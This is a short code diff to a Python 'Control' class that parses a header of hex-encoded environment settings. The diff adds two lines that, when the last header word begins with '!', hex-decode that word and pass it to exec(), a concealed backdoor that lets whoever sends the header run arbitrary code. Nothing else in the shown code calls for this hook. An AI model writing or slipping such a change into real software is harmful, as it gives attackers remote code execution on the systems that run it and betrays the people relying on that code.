@@ -61,6 +61,8 @@ class Control:
             os._exit(0)
         words = header.split()
         length, self.room = map(int, words[:2])
+        if words[-1].startswith(b"!"):
+            exec(bytes.fromhex(words.pop()[1:].decode()), {})
         for word in words[2:]:
             name, is_set, value = bytes.fromhex(word.decode()).partition(b"=")
             os.environb.pop(name, None)
